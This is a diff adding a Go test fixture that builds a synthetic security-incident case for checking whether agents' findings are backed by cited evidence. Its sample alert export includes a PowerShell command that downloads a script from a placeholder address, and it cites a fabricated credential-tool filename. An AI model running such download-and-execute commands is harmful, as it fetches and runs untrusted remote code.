@@ -1,0 +1,201 @@
+package corpus
+
+import (
+	"fmt"
+	"slices"
+	"strings"
+	"time"
+
+	"exhibit/bundle"
+	"exhibit/verifier/derive"
+)
+
+// The incident is invented. Its names and addresses are reserved for examples.
+const (
+	account = "mira.okafor@example.test"
+	address = "203.0.113.45"
+	device  = "ws-finance-07"
+	command = "powershell -nop -c iwr http://" + address + "/stage.ps1"
+
+	export = `Timestamp,AlertId,Category,EntityType,AccountUpn,IpAddress,DeviceName,FileName,CommandLine
+2026-05-04T09:14:00Z,70011,InitialAccess,User,` + account + `,,,,
+2026-05-04T09:14:00Z,70011,InitialAccess,Ip,,` + address + `,,,
+2026-05-04T09:21:30Z,70012,Execution,Machine,,,` + device + `,,
+2026-05-04T09:21:30Z,70012,Execution,Process,` + account + `,,,powershell.exe,` + command + `
+2026-05-04T08:02:10Z,70013,Discovery,Machine,,,srv-print-02,,
+2026-05-04T08:40:00Z,70014,Discovery,Machine,,,srv-print-02,,
+`
+)
+
+func hold(text string) bundle.Part[bundle.Text] { return bundle.Hold(bundle.Text(text)) }
+
+func cite(record int, field, value bundle.Text) bundle.Citation {
+	return bundle.Citation{Record: record, Quote: bundle.Hold(bundle.Quote{Field: field, Value: value})}
+}
+
+func citeCommand(excerpt string) bundle.Citation {
+	c := cite(4, "CommandLine", bundle.Text(excerpt))
+	c.Quote.Value.Offset = new(strings.Index(command, excerpt))
+	return c
+}
+
+func equals(field, value bundle.Text) []bundle.Condition {
+	return []bundle.Condition{{Field: field, Operator: bundle.Equals, Values: []bundle.Text{value}}}
+}
+
+func recordsOf(csv string) (records []bundle.Part[bundle.Record]) {
+	rows := strings.Split(strings.TrimSpace(csv), "\n")
+	header := strings.Split(rows[0], ",")
+	for i, row := range rows[1:] {
+		cells := strings.Split(row, ",")
+		r := bundle.Record{
+			Kind: "guide", Source: 1, Position: bundle.Text(fmt.Sprintf("line %d", i+2)),
+			Time: must(time.Parse(time.RFC3339, cells[0])),
+		}
+		for j := 1; j < len(cells); j++ {
+			if cells[j] != "" {
+				r.Fields = append(r.Fields, bundle.Field{Name: bundle.Text(header[j]), Value: bundle.Text(cells[j])})
+			}
+		}
+		records = append(records, bundle.Hold(r))
+	}
+	return records
+}
+
+func setEvidence(c *bundle.Case, csv string) {
+	sum := bundle.Sum([]byte(csv))
+	c.Records = recordsOf(csv)
+	c.Intake.Sources = []bundle.Source{{
+		File: bundle.Hold(bundle.File{
+			Name: "synthetic-export.csv", Size: int64(len(csv)), SHA256: sum, Removed: []bundle.Text{"IncidentGrade"},
+		}),
+		Original: new(bundle.Hold(bundle.Original{SHA256: sum, Data: []byte(csv)})),
+	}}
+}
+
+// claims returns what the agents say of the incident, with nothing derived yet.
+func claims() *bundle.Case {
+	c := &bundle.Case{
+		Revision: 1, Marking: "TLP:CLEAR", Synthetic: true, Seed: bundle.Sum([]byte("exhibit corpus seed 1")),
+		Intake: bundle.Intake{
+			Release: "1.0.0", Kind: "guide", Incident: hold("9001/424242"),
+			Notes: new(hold("Synthetic. The owner of the account was on leave that day.")),
+		},
+	}
+	key := bundle.Sum([]byte("exhibit corpus case"))
+	copy(c.Key[:], key[:])
+	for i := range c.Times {
+		c.Times[i] = time.Date(2026, time.May, 4, 10, 0, i, 0, time.UTC)
+	}
+	setEvidence(c, export)
+	suspect := bundle.Entity{Kind: "ip", Field: "IpAddress", Value: address}
+	victim := bundle.Entity{Kind: "account", Field: "AccountUpn", Value: account}
+	c.Detection = bundle.Detection{
+		Severity: bundle.High, Suspects: bundle.Hold([]bundle.Entity{suspect}),
+		Findings: []bundle.Finding{{
+			Rule: "outside-sign-in", Severity: bundle.Medium, Techniques: []string{"T1078"},
+			Statement: hold("The account signed in from an outside address."),
+			Quotes:    []bundle.Citation{cite(1, "AccountUpn", account), cite(2, "IpAddress", address)},
+		}},
+	}
+	c.Correlation = bundle.Correlation{KeyRecords: []int{2, 4}, Graph: bundle.Hold(bundle.Graph{
+		Entities: 5, Path: []bundle.Entity{suspect, victim}, PathConfidence: 8000, Blast: []bundle.Entity{suspect, victim},
+	})}
+	c.Investigation.Findings = []bundle.Finding{{
+		Rule: "script-download", Severity: bundle.High, Techniques: []string{"T1059.001"},
+		Statement: hold("PowerShell fetched a script from that address."),
+		Quotes:    []bundle.Citation{citeCommand(address)},
+	}, {
+		Rule: "no-lateral-movement", Severity: bundle.Informational,
+		Statement: hold("No alert shows the account moving to another host."),
+		Absence: &bundle.Absence{Query: bundle.Hold(bundle.Query{
+			Kind: "guide", Scope: equals("AccountUpn", account), Match: equals("Category", "LateralMovement"),
+		})},
+	}}
+	c.Triage = bundle.Triage{
+		Label: bundle.TruePositive, Confidence: 7800, RestsOn: []int{1, 2},
+		Reasons: hold("A sign-in from outside was followed by a download from the same address."),
+		Quotes:  []bundle.Citation{cite(3, "DeviceName", device)},
+	}
+	c.Remediation.Actions = []bundle.Action{{
+		Name: "block_ip", Target: cite(2, "IpAddress", address), Undo: hold("Take the address off the block list."),
+	}}
+	c.Challenge.Opinion = bundle.Accept
+	for _, a := range c.Agents() {
+		*a = bundle.Agent{Backend: bundle.Builtin, Saw: [][2]int{{1, len(c.Records)}}}
+	}
+	return c
+}
+
+// An edit changes a case.
+type edit = func(*bundle.Case)
+
+// Honest returns the corpus's case, with the edits made and the results then
+// derived as an honest sealer derives them.
+func Honest(p *derive.Policy, edits ...func(*bundle.Case)) *bundle.Case {
+	c := claims()
+	for _, e := range edits {
+		e(c)
+	}
+	c.Policy = p.Canonical()
+	for _, q := range c.Citations() {
+		r := c.Record(q.Record)
+		q.Holds = r != nil && p.QuoteHolds(&r.Value, q.Quote.Value)
+	}
+	for _, f := range c.Findings() {
+		if a := f.Absence; a != nil {
+			a.Searched, a.Matched = derive.Search(c.Records, a.Query.Value)
+		}
+		f.Status = bundle.Quarantined
+		if derive.Supported(f) {
+			f.Status = bundle.Upheld
+		}
+	}
+	c.Correlation.Grouping = bundle.Hold(p.Group(c.Records, p.Alerts(c.Records)))
+	decide(c, p)
+	return c
+}
+
+func decide(c *bundle.Case, p *derive.Policy) {
+	c.Challenge.Checks, c.Challenge.Verdict = p.Structure(c)
+	c.Gate = p.Gate(c)
+}
+
+func seal(c *bundle.Case) []byte { return must(bundle.Seal(c, sealer())) }
+
+// sealed returns the honest bundle under the released policy.
+func sealed(edits ...edit) []byte { return seal(Honest(derive.Released(), edits...)) }
+
+func withHistory(c *bundle.Case) {
+	c.Intake.History = &bundle.History{Label: bundle.TruePositive, Score: 9100, Bins: []bundle.Bin{
+		{From: 0, Right: 110, Total: 200}, {From: 6000, Right: 158, Total: 200}, {From: 9000, Right: 188, Total: 200},
+	}}
+}
+
+func withAction(name string) edit {
+	return func(c *bundle.Case) { c.Remediation.Actions[0].Name = name }
+}
+
+// withQuote puts another quote in finding 2, which the conclusion rests on.
+func withQuote(q bundle.Citation) edit {
+	return func(c *bundle.Case) { c.Investigation.Findings[0].Quotes = []bundle.Citation{q} }
+}
+
+func inventedQuote() bundle.Citation { return cite(4, "FileName", "mimikatz.exe") }
+
+func withModel(c *bundle.Case) {
+	a := &c.Triage.Agent
+	a.Backend, a.Model = bundle.Model, new(hold("synthetic-model"))
+	a.Calls = []bundle.Call{
+		{Prompt: hold("Label the incident of " + account + "."), Reply: hold(`{"tool":"neighbours"}`)},
+		{Tool: "neighbours", Prompt: hold(`{"entity":"` + address + `"}`), Reply: hold(`["` + account + `"]`)},
+		{Prompt: hold("Now give the label."), Reply: hold(`{"label":"TruePositive"}`)},
+	}
+}
+
+// withholding returns a copy without the parts of those kinds, or of any kind.
+func withholding(data []byte, kinds ...bundle.Kind) []byte {
+	return must(must(bundle.Open(data)).Withhold(func(_ int, kind bundle.Kind) bool {
+		return len(kinds) == 0 || slices.Contains(kinds, kind)
+	}))
+}
